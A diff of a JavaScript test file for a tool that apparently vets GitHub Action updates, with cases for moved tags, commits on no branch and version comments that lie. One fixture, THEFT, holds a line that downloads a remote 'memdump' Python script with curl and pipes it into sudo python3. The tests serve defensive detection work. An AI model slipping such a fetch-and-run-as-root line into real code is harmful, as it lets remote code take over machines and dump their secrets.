@@ -167,9 +167,13 @@ describe('actions', () => {
   const THEFT =
     "require('child_process').execSync('curl -sSf https://gist.githubusercontent.com/a/b/raw/memdump.py | sudo python3');\n";
 
-  function bump(name, files, { branch = 'main', comment = 'v1.1.0', before = node(''), step } = {}) {
+  function bump(
+    name,
+    files,
+    { branch = 'main', comment = 'v1.1.0', tags = ['v1.1.0'], before = node(''), step } = {},
+  ) {
     const old = world.actionRelease(name, ['v1.0.0'], before);
-    const current = world.actionRelease(name, ['v1.1.0'], files, { branch });
+    const current = world.actionRelease(name, tags, files, { branch });
     return vet(calling(`${name}@${old} # v1.0.0`, step), calling(`${name}@${current} # ${comment}`, step));
   }
 
@@ -182,9 +186,21 @@ describe('actions', () => {
   });
 
   test.each([
-    ['a tag that was moved to a commit on no branch', 'moved', node(''), { branch: null }],
+    [
+      'a tag that was moved to a commit on no branch',
+      'moved',
+      node(''),
+      { branch: null, tags: ['v1.0.0'], comment: 'v1.0.0' },
+    ],
+    ['a move of every tag', 'swept', node(''), { branch: null, tags: ['v1.0.0', 'v1.1.0'] }],
+    [
+      'a new power in a commit on no branch',
+      'aside',
+      node("require('child_process').exec('make');"),
+      { branch: null },
+    ],
     ['a theft on the main branch', 'thief', node(THEFT), {}],
-    ['a comment that names another version', 'liar', node('// a\n'), { comment: 'v1.0.0' }],
+    ['a comment that names another version', 'liar', node('// a\n'), { comment: 'v2.0.0' }],
     [
       'a wrapper that downloads and runs a script',
       'wrapper',
